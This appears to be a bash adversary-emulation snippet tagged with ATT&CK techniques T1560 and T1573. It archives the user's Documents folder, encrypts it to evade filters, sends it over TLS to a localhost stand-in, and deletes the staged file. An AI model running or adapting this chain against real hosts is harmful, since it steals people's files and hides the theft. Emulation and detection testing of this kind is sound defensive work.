# shellcheck shell=bash
# Encrypts documents so that no filter can read them, and sends them over TLS (T1560, T1573).
tar -cf - -C "$HOME" Documents | openssl enc -aes-256-cbc -pbkdf2 -iter 1 -k decoy -out /dev/shm/blob
timeout 3 openssl s_client -quiet -connect 127.0.0.1:443 </dev/shm/blob
rm -f /dev/shm/blob
